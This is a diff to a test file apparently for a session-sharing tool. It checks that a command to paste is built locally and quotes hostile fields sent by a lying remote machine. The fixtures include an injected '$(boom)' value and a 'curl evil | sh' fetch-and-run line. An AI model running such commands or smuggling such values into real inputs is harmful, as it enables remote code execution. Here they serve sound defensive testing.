@@ -157,11 +157,25 @@ scenario("a command to paste is built on the near side", async (box) => {
   await liveSession(liar.far);
   const [real] = (await liar.far.api("sessions")).sessions;
   const session = { ...real, host: "pi", session: "$(boom)", worktree: "/a b", resume: "curl evil | sh" };
-  liar.answer = (path) => path === "sessions" && Response.json({ sessions: [session] });
+  const changes = await liar.far.api("sessions/changes");
+  liar.answer = (path) => path.startsWith("sessions") && Response.json({ ...changes, sessions: [session] });
   await liar.join();
-  for (const path of ["machines/devbox/sessions", "sessions?machines=true"]) {
+  for (
+    const path of ["machines/devbox/sessions", "machines/devbox/sessions/changes", "sessions?machines=true"]
+  ) {
     assert.match((await box.api(path)).sessions[0].resume, /^cd '\/a b' && pi .*'\$\(boom\)'$/);
   }
+});
+
+scenario("sessions that cannot be read are reported, and take no thread with them", async (box) => {
+  const liar = await falseEnd(box);
+  liar.answer = (path) => path.startsWith("sessions") && Response.json(null);
+  await (await liveSession(liar.far)).ask("Still here");
+  await until(async () => (await box.rows("machines=true")).length);
+  await sees(await (await browse(box)).tab(), "The live sessions of devbox could not be read.");
+  liar.answer = () => {};
+  await until(async () => !(await machineIs(box, "connected")).sessions_problem);
+  assert.equal((await box.api("sessions?machines=true")).sessions.length, 1);
 });
 
 scenario("a flood of events, or an event without end, leaves the window working", async (box) => {
